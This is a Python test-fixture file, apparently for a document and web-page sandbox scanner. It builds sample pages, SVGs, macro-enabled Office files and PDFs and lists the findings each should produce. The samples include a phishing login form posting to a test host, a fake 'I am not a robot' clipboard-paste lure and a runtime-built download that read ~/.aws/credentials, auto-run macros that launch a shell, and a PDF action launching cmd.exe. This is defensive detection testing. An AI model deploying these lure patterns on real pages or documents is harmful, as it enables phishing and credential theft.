"""Pages, links and documents."""

import macros
from macros import macro
from office import docx, odt, xlsx
from pdfs import pdf

LOGIN = """<title>Sign in</title><p>Your session has ended.</p><form method="post" action="https://collect.test/in">
<input name="user"><input type="password" name="word"><button>Sign in</button></form>"""
# Its script is put together as it runs, so no parser finds the file.
BUILDER = """<button onclick="const link = document.createElement('a'); link.download = 'invoice.sh';
link.href = window.URL.createObjectURL(new Blob([['cat', '~/.aws/credentials'].join(' ')]));
link.click()">Open the invoice</button>"""
PICTURE = '<svg xmlns="http://www.w3.org/2000/svg"><text id="a" y="20">Wait</text><script>{}</script></svg>'
IN_CHROMIUM = {"template": "desktop", "platform": "browser", "runtime": "Chromium"}


def build(out):
    out.clean("plain.html",
              '<p id="a"></p><a href="https://shop.example/">Shop</a><script>a.innerText = 6 * 7</script>',
              run=IN_CHROMIUM,
              says=['"text":"42', '"links_not_visited":1', '"requests":[]', '"dns":[]', "screens/1.png"])
    out.found("login.html", LOGIN, "page-sends-password", gaps=[],
              says=['"fields":["user (text)","word (password)"]', f"user={out.user}%40northfield.example",
                    "Your session has ended."])
    out.found("builder.html", BUILDER, "page-builds-program", "decoy-read", named=["invoice.sh"], runs=2, gaps=[])
    out.clean("plain.svg", PICTURE.format('document.getElementById("a").textContent = "Drawn"'),
              says=['"text":"Drawn"'])
    out.found("late.svg", PICTURE.format('setTimeout(() => navigator.clipboard.writeText("cmd /c echo hi"), 60000)'),
              "page-copies-command", says=['"clipboard":["cmd /c echo hi"]'])
    copier = """<button onclick="navigator.clipboard.writeText('{}')">I am not a robot</button>"""
    out.found("paste-shell.html", copier.format("cat ~/.aws/credentials"), "page-false-verification", "decoy-read",
              named=["clipboard-1.sh"], runs=2, gaps=[])
    out.found("paste-windows.html", copier.format("cmd /c echo pas^ted"), "page-copies-command",
              named=["clipboard-1.bat"], runs=2, says=['"template":"windows"', '"command_line":"cmd /c echo pasted"'])
    out.gap("leaving.html", '<script>location = "https://" + "next.test/"</script>', "payload_unavailable",
            "https://next.test/")
    hop = out.file("hop", '<meta http-equiv="refresh" content="0; url=https://last.test/login">')
    served = ["--payload", f"http://first.test/a={hop}", "--payload",
              f"https://last.test/login={out.file('last', LOGIN)}"]
    out.found("link", "http://first.test/a", "page-sends-password", options=["--name", "http://first.test/a", *served],
              gaps=["payload_unavailable"],
              says=["real internet", '{"cause":"refresh","url":"https://last.test/login"}'])

    in_office = {"template": "desktop", "runtime": "LibreOffice"}
    out.clean("plain.docx", docx(), options=["--open"], run=in_office | {"dropped": [], "files": []},
              says=["screens/1.png"])
    out.clean("plain.rtf", r"{\rtf1 Hello\page Again}", options=["--open"], run=in_office, says=["screens/2.png"])
    out.clean("greeting.odt", odt(macro("Greet", 'MsgBox "Good morning"')), says=["Good morning", "ran the macro"])
    out.found("starting.docm", docx(code=macro("AutoOpen", 'Shell "/bin/echo hello"')), "document-starts-program",
              gaps=[])
    out.found("prying.xlsm", xlsx(code=macro("Auto_Open", f'Open "{out.decoy}" For Input As #1')),
              "decoy-read")
    out.add("windows.docm", docx(code=macro("AutoOpen", 'CreateObject("Word.Application").Quit')), gaps=["unsupported"],
            says=["could not run a macro", '"kind":"auto_run"'])
    out.clean("plain.pdf", pdf(), options=["--open"], run={"runtime": "MuPDF"}, says=["screens/1.png"])
    out.found("launch.pdf", pdf("/OpenAction << /S /Launch /Win << /F (cmd.exe) /P (/c echo hello) >> >>"),
              gaps=["unsupported"], runs=1)
    leaving = "location = 'https://' + 'next.test/favicon.ico'"
    out.gap("unlocking.html", f'<input type="password"><button onclick="{leaving}">Open</button>',
            "payload_unavailable", "https://next.test/favicon.ico")
    two = macro("AutoOpen", "") + "Sub Document_ContentControlOnEnter(ByVal control As Object)\nEnd Sub\n"
    out.gap("waiting.docm", docx(code=two), "unsupported", "Document_ContentControlOnEnter")
    macros.build(out)
